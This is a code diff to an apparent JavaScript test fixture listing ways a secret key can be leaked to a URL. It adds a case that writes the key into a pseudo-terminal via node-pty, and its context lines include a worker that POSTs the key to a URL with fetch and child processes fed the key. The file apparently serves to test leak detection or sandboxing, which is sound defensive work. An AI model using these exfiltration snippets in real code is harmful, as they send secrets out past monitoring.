@@ -163,6 +163,11 @@ export const LEAKS = [
   ["in a child's input", "const { error } = cp.spawnSync('true', [url], { input: key }); throw error", 'plain'],
   ["on a child's standard input", "await written(cp.spawn('sh', ['-c', 'cat > /dev/null', url]).stdin, key)", 'plain'],
   [
+    'typed into a terminal',
+    "const pty = (await import(env.HOST_MODULES + '/node-pty/lib/index.js')).spawn('sh', ['-c', 'cat > /dev/null', url]); try { pty.write(key) } finally { pty.kill() }",
+    'plain',
+  ],
+  [
     'from a worker with no environment',
     'await once(new Worker(\'const { key, url } = require("worker_threads").workerData; fetch(url, { method: "POST", body: key }).catch(error => { throw error.cause })\', { eval: true, env: { NODE_OPTIONS: env.NODE_OPTIONS, TEST_HOSTS: env.TEST_HOSTS }, workerData: { key, url } }), \'exit\')',
     'plain',
